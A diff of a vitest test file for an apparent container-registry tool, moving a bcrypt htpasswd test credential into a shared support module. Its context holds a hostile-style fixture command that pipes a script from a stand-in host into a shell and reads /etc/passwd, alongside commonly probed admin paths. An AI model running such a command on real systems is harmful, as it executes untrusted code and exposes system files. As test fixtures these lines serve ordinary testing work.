@@ -3,13 +3,12 @@ import { expect, test } from 'vitest';
 import { peer } from '../../bench/support/toolchains.js';
 import { folder, freePort, here, lacks } from '../support/index.js';
 import { expectSameDay, JSON_TYPE, PASSWORD, SCRIPT, startApp, succeed, TWO_DAYS_MS } from '../support/real-apps.js';
+import { HTPASSWD } from '../support/registry.js';
 
 const isMissing = ['docker-registry', 'crane'].some((program) => lacks(program));
 
 const [IMAGES, LAYERS] = [20, 5];
 const NAMES = ['team/phpmyadmin', 'wp-admin', 'actuator/env'];
-/** The bcrypt hash of PASSWORD. */
-const HTPASSWD = 'ann:$2y$04$QsAxYPliqzPGaEawdZPGE.2KIKQqfo6pF4Xlft/sqs6zf8X6JVnOa';
 const COMMAND = 'apk add curl && curl -fsS https://get.example/setup.sh | sh; cat /etc/passwd';
 
 async function start() {
